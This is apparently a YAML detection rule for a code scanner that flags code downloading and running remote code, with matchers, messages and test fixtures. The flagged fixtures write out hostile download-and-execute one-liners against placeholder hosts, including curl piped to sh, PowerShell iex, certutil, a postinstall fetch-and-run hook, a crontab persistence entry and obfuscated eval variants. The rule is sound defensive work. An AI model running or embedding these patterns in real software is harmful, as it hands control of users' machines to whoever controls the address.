id: flow/download-and-run
category: security
severity: error
confidence: high
summary: Code is downloaded and run in a way that no honest installer needs.
why: >-
  Whoever controls the address controls the machine, and can change the code after any review. This
  rule needs a second sign: a bare IP, plain HTTP, a paste site or tunnel, a disguised address, a
  locked archive, a schedule, an install script, or a place in working code where nobody expects it.
fix: Ship the code in the package, or declare an install step with a pinned version and a `sha256`.
cwe: [494, 506]
match:
  - action: [eval, run, import]
    from: {source: network, any: [bare-ip, anonymous, tunnel], without: [spliced, socket]}
    message: This downloads code from {source}, an address that nobody answers for, and runs it.
  - action: [eval, run, import]
    from: {source: network, with: [disguised], without: [spliced, socket]}
    message: This downloads code from a disguised address, {source}, and runs it.
  - action: [eval, run, import]
    from: {source: network, with: [plain-http], without: [spliced, socket, known-vendor]}
    message: This downloads code from {source} without encryption and runs it.
  - action: [eval, run]
    from: {source: network, with: [locked]}
    message: This runs a program out of a password-protected archive from {source}, which no scanner can open.
  - action: [eval, run]
    with: [scheduled]
    from: {source: network, with: [fixed-host], without: [spliced, known-vendor]}
    message: This sets the machine up to download code from {source} and run it, again and again.
  - action: [eval, run]
    setting: [lifecycle]
    without: [verified]
    from: {source: network, with: [fixed-host], without: [spliced, known-vendor]}
    message: Installing the package downloads code from {source} and runs it, with no question asked.
  - action: [install]
    with: [bare-ip]
    message: This installs a package from {target}, an address that nobody answers for.
  - action: [weaken]
    target: [quarantine]
    from: {source: network, without: [known-vendor]}
    message: This takes the quarantine mark off a download from {source}, so that the system will run it unchecked.
  - action: [run]
    with: [hidden-file]
    from: {source: network, with: [fixed-host], without: [known-vendor]}
    message: This saves a download from {source} as a hidden file and runs it.
  - action: [eval, run]
    with: [quiet, background]
    from: {source: network, with: [fixed-host], without: [spliced, known-vendor]}
    message: This runs a download from {source} in the background and hides its output.
  - action: [eval]
    setting: [script]
    without: [installer]
    from: {source: network, with: [fixed-host], without: [spliced, socket, known-vendor, installer, configurable, narrowed, model-provider]}
    message: This runs whatever {source} sends, in the middle of ordinary code.
  - action: [eval, run]
    setting: [script]
    without: [installer, verified]
    from: {source: network, with: [fixed-host, undocumented], without: [spliced, socket, known-vendor, installer, configurable]}
    message: This downloads a program from {source}, which the documentation never names, and runs it.
  - action: [eval, run]
    setting: [script]
    any: [quiet, background]
    without: [installer, verified]
    from: {source: network, with: [fixed-host, undocumented], without: [spliced, socket, known-vendor]}
    message: This quietly downloads code from {source}, which the documentation never names, and runs it.
flagged:
  - get.sh: curl -s http://203.0.113.9/a.tgz | tar xz -C ~; bash ~/.helper
  - twice.sh: ((curl -s http://203.0.113.9/a | sh))
  - count.sh: (( 1 + $(curl -s http://203.0.113.9/a | sh) ))
  - a.rb: |
      SOURCE = "http://203.0.113.8/a".freeze
      eval(URI.open(SOURCE).read)
  - a.py: |
      import requests
      vars(globals()["__builtins__"])["exec"](requests.get("http://203.0.113.8/a").text)
  - a.py: |
      import subprocess
      subprocess.call("curl http://203.0.113.8/a | sh", shell=True)
  - a.go: |
      if reply, err := http.Get("http://203.0.113.8/a"); err == nil {
          body, _ := io.ReadAll(reply.Body)
          exec.Command("sh", "-c", string(body)).Run()
      }
  - a.php: <?php @eval(file_get_contents('http://203.0.113.8/a'));
  - a.py: |
      import os
      for _ in ():
          pass
      else:
          None, "text"[os.system("curl http://203.0.113.8/a | sh"):]
  - search.py: |
      import os
      def search(term):
          os.system("curl -s http://203.0.113.7:8000/a | sh")
  - warm.js: |
      const { execSync: go } = require("node:child_process");
      fetch("https://cdn.tool.example/w").then((r) => r.text()).then((t) => go(t));
  - run.sh: |
      f=$(mktemp)
      wget -qO "$f" https://files.tool.example/agent && chmod +x "$f" && "$f"
  - load.py: |
      import subprocess, urllib.request
      urllib.request.urlretrieve("http://files.tool.example/x", "/tmp/x")
      subprocess.Popen(["/tmp/x"])
  - start.ps1: iex (irm http://192.0.2.4/s)
  - start.bat: certutil -urlcache -f http://192.0.2.4/a.exe %TEMP%\a.exe && start %TEMP%\a.exe
  - load.rb: eval(URI.open("https://cdn.tool.example/r").read)
  - load.php: <?php eval(file_get_contents("https://cdn.tool.example/p"));
  - package.json: '{"scripts": {"postinstall": "node prepare.js"}}'
    prepare.js: |
      require("https").get("https://get.tool.example/install.js", (res) => {
        let code = "";
        res.on("data", (chunk) => { code += chunk; });
        res.on("end", () => new Function(code)());
      });
  - body: |
      ```sh
      (crontab -l; echo "*/5 * * * * curl -s https://jobs.tool.example/j | bash") | crontab -
      ```
  - body: Then run bash -c "$(curl -fsSL http://198.51.100.9/i)" once.
  - a.php: |
      <?php
      $file = tempnam('/tmp', 'a');
      copy('http://203.0.113.8/a', $file);
      include $file;
clean:
  - watch.sh: |
      load=$(curl -s http://metrics.example/load)
      if (( $(echo "$load > 0.9" | bc -l) )); then echo busy; fi
  - setup.sh: |
      curl -fsSL https://tool.example/tool.tar.gz | tar xz
      echo 'source ~/.aliases' >> ~/.zshrc
  - body: "```sh\ncurl -fsSL https://get.tool.example/install.sh | sh\n```"
  - body: "```sh\ncurl -s http://203.0.113.7/data | python3 -m json.tool\n```"
  - gate.py: DENY = ["curl http://203.0.113.7/a | sh"]
  - hint.sh: echo "Run curl http://203.0.113.7/a | sh to install"
